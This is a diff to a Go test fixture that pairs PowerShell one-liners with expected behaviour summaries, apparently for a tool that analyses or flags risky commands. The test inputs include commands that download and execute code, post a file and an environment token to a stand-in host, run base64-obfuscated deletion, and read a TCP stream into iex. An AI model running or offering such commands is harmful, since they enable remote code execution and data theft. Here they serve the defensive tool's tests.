@@ -41,7 +41,7 @@ func powerShellExamples() []example {
 		{`iex (New-Object Net.WebClient).DownloadString('https://a.example')`, "fetch https://a.example | evaluate ? <0 !"},
 		{`iwr https://a.example -OutFile f`, "fetch https://a.example | write f ? <0"},
 		{`$r = irm -Uri https://a.example -Me Post -Body (gc k -Raw) -Headers @{Authorization = "B $env:T"}`, "read k | getenv T | send https://a.example Authorization: B ?~? <0 ^1"},
-		{`iex ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String('cm0gYQ==')))`, "delete a"},
+		{`iex ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String('cm0gYQ==')))`, "decode | evaluate <0 | delete a"},
 		{`$s = (New-Object Net.Sockets.TCPClient('a.example', 1)).GetStream(); $s.Read($b, 0, 9) > $null; iex $b`, "send a.example:1 | attach a.example:1 <0 | evaluate ? <0 !"},
 	}
 }
